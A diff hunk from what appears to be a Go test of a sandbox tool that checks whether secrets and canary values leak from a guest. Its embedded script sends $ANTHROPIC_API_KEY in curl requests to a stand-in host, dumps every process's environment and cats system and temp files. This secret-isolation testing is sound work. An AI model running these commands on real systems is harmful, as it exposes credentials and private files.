@@ -111,7 +111,7 @@ func searchForTheKey(w *world, n *internet, key string, searchHost func()) {
 			ask claude-opus-5 100
 			for site in https://api.anthropic.com/v1/models https://other.test; do curl -sSi $site -H "x-api-key: $ANTHROPIC_API_KEY"; done
 			cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline
-			find /etc /bailey /tmp /dev/shm -type f -exec cat {} +
+			find /etc /bailey /tmp /dev/shm -type f ! -name bailey-guest -exec cat {} +
 		} 2>&1 | tr -cd '[:print:]\n' | tee seen
 		cp seen ~; bailey-guest checkpoint; sleep `+name+` & echo searched-$((6*7)); cat`,
 		a.flags("1", "--env=CANARY="+canary, "--secret=OTHER", "--allow=other.test", mapped("other.test", other), "--preset=anthropic")...)...)
